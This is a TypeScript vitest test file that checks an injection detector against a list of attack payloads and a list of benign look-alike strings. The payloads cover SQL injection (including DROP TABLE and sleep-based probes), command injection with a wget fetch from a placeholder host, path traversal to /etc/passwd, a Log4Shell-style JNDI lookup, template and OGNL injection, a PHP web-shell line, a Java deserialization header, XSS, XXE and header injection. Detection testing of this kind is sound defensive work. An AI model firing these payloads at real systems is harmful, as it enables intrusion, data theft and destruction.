import { expect, test } from 'vitest';
import { CERTAINTY, injectionIn } from '@engine/network/injection';

const base64 = (text: string) => Buffer.from(text, 'latin1').toString('base64');

test.each([
  ['sql', "1' UNION ALL SELECT NULL,NULL-- -"],
  ['sql', '-1/**/uNiOn/*!50000select*/1,2'],
  ['sql', "x' or 'a'='a"],
  ['sql', '7 AND 4821=4821'],
  ['sql', '1%2527%2520or%25201%253D1--'],
  ['sql', "1' AND (SELECT 1 FROM (SELECT(SLEEP(5)))a)#"],
  ['sql', "1';WAITFOR DELAY '0:0:5'--"],
  ['sql', '3 and ascii(substr(database(),1,1))>97'],
  ['sql', "a'; DROP TABLE users--"],
  ['sql', "admin'--"],
  ['sql', "1' order by 4#"],
  ['sql', base64("1' or 1=1 -- x")],
  ['command', '127.0.0.1; id'],
  ['command', 'a|cat${IFS}/etc/hosts'],
  ['command', '$(wget http://192.0.2.1/a)'],
  ['command', 'x%26%26whoami'],
  ['command', '() { :; }; echo'],
  ['path', '..%c0%af..%c0%afetc/passwd'],
  ['path', '%u002e%u002e\\..\\windows\\win.ini'],
  ['inclusion', 'php://filter/resource=index'],
  ['lookup', '${${lower:J}${::-n}d${env:NONE:-i}:ldap://192.0.2.1/a}'],
  ['template', "%{(#_memberAccess['allowStaticMethodAccess']=true)}"],
  ['template', 'T(java.lang.Runtime).getRuntime()'],
  ['template', '{{7*7}}'],
  ['code', '<?php system($_GET[1]); ?>'],
  ['object', base64('\xac\xed\0\x05sr\0:org.apache.commons.collections.functors.InvokerTransformer')],
  ['script', '"><img src=x onerror=alert(1)>'],
  ['script', '&lt;script&gt;alert(1)'],
  ['entity', '<!DOCTYPE a [<!ENTITY b SYSTEM "file:///etc/hosts">]>'],
  ['header', 'a%0d%0aSet-Cookie: b=c'],
  ['filter', '*)(uid=*'],
])('%s: %s', (technique, value) => {
  expect(injectionIn(value)).toMatchObject({ technique });
  expect(injectionIn(value)?.certainty).toBeGreaterThan(CERTAINTY.hint);
});

test.each([
  "O'Brien and sons",
  'rock and roll or jazz',
  'european union select committee',
  'SELECT mean(x) FROM cpu WHERE 1=1 AND 2>1 UNION SELECT 3',
  'sz=300x250;cat=news;id=7;type=a;ord=${CACHEBUSTER}',
  'name|id|type|cat',
  '{"a":{"b":[1,2]},"u":"http://example.org/?a=1&id=2"}',
  '{{campaign.name}}_%%CLICK_URL%%_[timestamp]',
  'Mozilla/5.0 (Linux; U; Android 4.4; id; w 7) like Gecko',
  '../../../../images/logo.png',
  'Price gt 5 and Rating eq 4',
  'Run this:\n\ncd /tmp\nls -l\nwhoami\nand tell me\nwhat it says',
  base64('user=alice;id=12;role=reader'),
])('ordinary: %s', (value) => {
  expect(injectionIn(value)?.certainty ?? CERTAINTY.hint).toBe(CERTAINTY.hint);
});
